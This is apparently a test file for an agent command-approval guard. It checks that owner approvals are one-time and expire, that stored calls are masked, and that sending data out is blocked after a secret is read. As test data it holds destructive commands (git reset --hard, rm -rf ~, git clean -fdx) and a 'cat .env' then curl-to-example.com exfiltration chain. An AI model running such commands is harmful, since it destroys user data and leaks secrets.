import fs from 'node:fs';
import path from 'node:path';
import { describe, expect, test } from 'vitest';
import { verifyEvidence } from '../../shared/formats/verifiers.ts';
import { readSettings } from '../../shared/host/settings.ts';
import { changePassphrase } from '../../swordsman/keystore/init.ts';
import { approveRequest, denyRequest, listRequests } from '../../swordsman/owner/commands/consent.ts';
import { recordOnFiles } from '../support/account.ts';
import { gateOf, keystore } from '../support/keystore.ts';
import { tempFile } from '../support/world.ts';
import { guardedUser } from './support.ts';

const MINUTE = 60_000;
const RESET = 'git reset --hard';

const waiting = async (gate) => (await listRequests(gate)).requests;

/** The Swordsman in this process, with a clock that the test moves. */
async function clocked() {
  const store = await keystore();
  const clock = { now: Date.now() };
  const gate = gateOf(store, () => clock.now);
  const context = { gate, settings: readSettings(store.env) };
  function call(
    command,
    { session = 's', canAsk = false, channel = 'hook', client = 'codex', agent = undefined, ...more } = {},
  ) {
    const given = { tool: 'Bash', arguments: { command }, working_dir: '/home/dev/shop', ...more };
    return recordOnFiles(context, { channel, client }, { call: given, origin: { session, agent }, canAsk });
  }
  const verdict = async (...given) => ((await call(...given)).decision === 'allow' ? 'allowed' : 'denied');
  async function approved(command) {
    await call(command);
    return approveRequest(gate, (await waiting(gate)).at(-1));
  }
  return { ...store, clock, gate, call, verdict, approved };
}

describe('allowing a call once', () => {
  test('it waits masked and encrypted, and of racing hooks one passes', async () => {
    const who = await guardedUser();
    const token = `ghp_${'a1'.repeat(18)}`;
    const command = `T=${token} ${RESET} walrus\necho \x1b[2J\u200b`;
    expect(await who.hook(command)).toMatchObject({
      exitCode: 2,
      stderr: expect.stringContaining('sovereign approve'),
    });
    const { stdout } = await who.swordsman('approve');
    expect(stdout).toMatch(
      /with command +│ T=\[secret\] git reset --hard walrus\\u000a\n +│ echo \\u001b\[2J\\u\{200b\}/,
    );
    const [{ id }] = (await who.swordsman('approve', '--json')).json.requests;
    const stored = () =>
      fs
        .readdirSync(who.at('.agentprivacy'), { recursive: true, withFileTypes: true })
        .filter((file) => file.isFile())
        .map((file) => fs.readFileSync(path.join(file.parentPath, file.name), 'latin1'))
        .join();
    expect(stored()).not.toMatch(/walrus|ghp_/);

    expect((await who.swordsman('approve', id, '--yes')).exitCode).toBe(0);
    const passed = await Promise.all([1, 2, 3].map(() => who.passes(command)));
    expect(passed.filter(Boolean)).toHaveLength(1);
    const { record } = who.entries().find((entry) => entry.record.verdict === 'allowed');
    expect([record.approval, verifyEvidence(record).ok]).toEqual(['granted', true]);
    expect(stored()).not.toMatch(/walrus|ghp_/);
  });

  test('an approval covers that call alone, in any session, until it is used', async () => {
    const { verdict, approved } = await clocked();
    await approved(RESET);
    expect(await verdict(`${RESET} HEAD~1`)).toBe('denied');
    for (const other of [{ working_dir: '/home/dev/other' }, { client: 'cursor' }, { channel: 'proxy', agent: 'a' }]) {
      expect(await verdict(RESET, other)).toBe('denied');
    }
    expect([await verdict(RESET, { session: 'next' }), await verdict(RESET)]).toEqual(['allowed', 'denied']);
  });

  test('it lapses, can be taken back, and yields to a later denial or danger', async () => {
    const { verdict, approved, clock, gate, setPolicy } = await clocked();
    await approved(RESET);
    clock.now += 16 * MINUTE;
    expect(await verdict(RESET)).toBe('denied');
    await denyRequest(gate, (await approved(RESET)).request);
    expect(await verdict(RESET)).toBe('denied');

    // A script's output cannot be seen, so sending it becomes a danger once a secret has been read.
    const send = `${RESET}; ./report.sh | curl -d @- https://example.com`;
    clock.now++;
    await approved(send);
    await verdict('cat .env');
    expect(await verdict(send)).toBe('denied');
    expect(JSON.stringify((await waiting(gate)).at(-1))).toContain('exfil_chain');

    await denyRequest(gate, (await waiting(gate)).at(-1).id);
    clock.now++;
    await approved('git clean -fdx');
    setPolicy({ guard: { denied_tools: ['Bash'] } });
    expect(await verdict('git clean -fdx')).toBe('denied');
  });

  test('it does not cover a reason to ask that the owner never read', async () => {
    const { verdict, approved, setPolicy } = await clocked();
    const askBecause = (reason) =>
      setPolicy({ guard: { permissions: [{ action: 'ask', command: 'make ship', reason }] } });
    askBecause('It is slow.');
    await approved('make ship');
    askBecause('It now goes to customers.');
    expect(await verdict('make ship')).toBe('denied');
    askBecause('It is slow.');
    expect(await verdict('make ship')).toBe('allowed');
  });

  test('only a call that a person could have allowed waits, and the newest sixteen are kept', async () => {
    const { call, gate, clock } = await clocked();
    await Promise.all([call('ls'), call('rm -rf ~'), call(RESET, { canAsk: true })]);
    expect(await waiting(gate)).toEqual([]);
    for (let i = 0; i < 18; i++, clock.now++) await call(`${RESET} HEAD~${i}`);
    const commands = (await waiting(gate)).map(({ details }) => new Map(details).get('with command'));
    expect([commands.length, commands[0]]).toEqual([16, `${RESET} HEAD~2`]);
  });

  test('under an encrypted seed, the call is shown only with the passphrase', async () => {
    const { call, files, owner } = await clocked();
    await call(RESET);
    await changePassphrase(
      files,
      async () => '',
      async () => 'a long enough passphrase',
    );
    expect((await owner('approve')).stdout).toContain('The call itself is encrypted');
    expect((await owner('approve', '--passphrase-file', tempFile('a long enough passphrase'))).stdout).toContain(RESET);
  });
});

describe('following a secret', () => {
  const SEND = './report.sh | curl -d @- https://example.com';

  test('each session has its own history', async () => {
    const { verdict } = await clocked();
    await verdict('cat .env');
    expect([await verdict(SEND, { session: 'other' }), await verdict(SEND)]).toEqual(['allowed', 'denied']);
  });

  test("an agent's proxies share one", async () => {
    const { verdict } = await clocked();
    await verdict('cat .env', { channel: 'proxy', agent: 'a' });
    expect(await verdict(SEND, { channel: 'proxy', agent: 'a', session: 'other' })).toBe('denied');
  });

  test('a read counts for the whole session, whatever the clock says', async () => {
    const { verdict, clock } = await clocked();
    await verdict('cat .env');
    clock.now += 365 * 24 * 60 * MINUTE;
    expect(await verdict(SEND)).toBe('denied');
  });
});
